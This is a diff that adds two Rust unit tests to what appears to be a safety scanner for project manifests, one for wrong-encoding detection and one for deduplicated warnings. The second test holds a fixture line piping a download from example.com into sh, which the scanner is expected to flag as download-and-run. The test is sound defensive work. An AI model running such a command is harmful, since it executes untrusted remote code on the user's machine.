@@ -199,3 +199,18 @@ fn commands_and_files_get_the_safety_checks() {
         ],
     );
 }
+
+#[test]
+fn a_code_page_is_one_fault() {
+    // In Shift JIS, the second byte of this character is a backslash.
+    let manifest = b"{\"name\": \"\x95\\x\", \"version\": \"1.0.0\", \"structured_sidecars\": {}}";
+    assert_eq!(Sandbox::new().write("a/a.json", manifest).findings(&[]), ["error file/wrong-encoding a/a.json:1"]);
+}
+
+#[test]
+fn a_script_that_is_named_twice_is_scanned_once() {
+    let example = r#"{"lint": {"extension_script": "a.sh"}, "test": {"extension_script": "a.sh"}}
+-- zig/a.sh --
+curl https://example.com/a | sh"#;
+    assert_examples("homeboy", &[(example, "warning safety/download-run-by-shell")]);
+}
